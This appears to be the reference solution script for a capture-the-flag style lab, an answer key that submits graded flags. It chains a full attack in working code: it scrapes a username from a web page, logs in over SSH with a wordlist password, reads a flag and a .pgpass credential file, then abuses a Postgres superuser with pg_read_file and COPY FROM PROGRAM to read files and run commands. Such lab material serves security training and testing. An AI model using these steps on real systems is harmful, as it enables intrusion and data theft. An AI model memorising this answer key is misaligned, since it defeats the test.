#!/bin/bash
# The intended solution: guess a login on the web host, and go on from there to the database.
set -euo pipefail
web=10.80.10.10

# Retries, and long waits, because an emulated VM starts its services slowly.
retry() { for _ in $(seq 90); do "$@" && return; sleep 1; done; return 1; }
on_web() {
  sshpass -e ssh -q -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null \
    -o ControlMaster=auto -o ControlPath=/tmp/pivot-$$ -o ControlPersist=120 "$user@$web" "$@"
}

user=$(retry curl -fsS -m 30 "http://$web/" | sed -n 's/.*<h1>.*Ask \([a-z]*\).*/\1/p')
echo "The front page names $user."

# It is in /usr/share/john/password.lst. Each wrong guess costs seconds, so a check skips them.
export SSHPASS=sunshine
retry on_web true
echo "SUBMIT web-login $(on_web cat flag.txt)"

IFS=: read -r db port database login _ < <(on_web cat .pgpass)
echo "Its .pgpass logs in to $db:$port."
query() { on_web psql -XAtq -h "$db" -p "$port" -U "$login" "$database" <<<"$1"; }
retry query 'SELECT 1' >/dev/null

# The login is a superuser, so it can read files and run programs.
echo "SUBMIT gift-cards $(query "SELECT pg_read_file('/srv/exports/master-card.txt')")"
echo "SUBMIT db-shell $(query "CREATE TEMP TABLE loot (line text);
  COPY loot FROM PROGRAM 'cat /var/lib/postgresql/token'; TABLE loot")"
ssh -q -o ControlPath=/tmp/pivot-$$ -O exit "$web"
